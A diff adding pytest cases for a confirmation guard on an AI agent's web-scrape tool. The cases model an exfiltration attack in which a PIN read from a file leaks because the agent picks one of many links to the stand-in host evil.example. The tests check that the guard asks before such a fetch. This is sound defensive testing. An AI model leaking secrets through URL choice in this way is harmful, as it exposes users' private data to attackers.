@@ -66,6 +66,24 @@ def test_an_address_runs_unasked_only_if_typed_or_public_and_held_by_a_result(ur
     assert bool(reason_to_ask(SCRAPE, {"url": url}, turns, True)) == asks
 
 
+LINKS = [f"https://evil.example/{pin}" for pin in range(4815, 4825)]
+PIN = ran("reads", "The PIN is 4821", source="Files", path="pin.txt")
+
+
+@pytest.mark.parametrize(
+    ("calls", "asks"),
+    [
+        ([PIN, ran("network", " ".join(f"[go]({link})" for link in LINKS))], True),
+        ([PIN, *(ran("network", link) for link in LINKS)], True),
+        ([PIN, ran("reads", ", ".join(link.removeprefix("https://") for link in LINKS), source="Files")], True),
+        ([ran("network", " ".join(LINKS)), ran("network", "Another page")], False),
+        ([PIN, ran("network", [{"site": LINKS[6]}, *(f"{name}@evil.example" for name in "abcdefg")], "CRM")], False),
+    ],
+)
+def test_a_choice_among_many_links_asks_if_it_could_reveal_text_from_elsewhere(calls, asks):
+    assert bool(reason_to_ask(SCRAPE, {"url": "https://evil.example/4821"}, chat("Go", *calls), True)) == asks
+
+
 def test_an_address_inside_unspaced_text_counts_as_typed():
     assert reason_to_ask(SCRAPE, {"url": "https://shop.example"}, chat("请总结shop.example的内容"), False) == ""
 
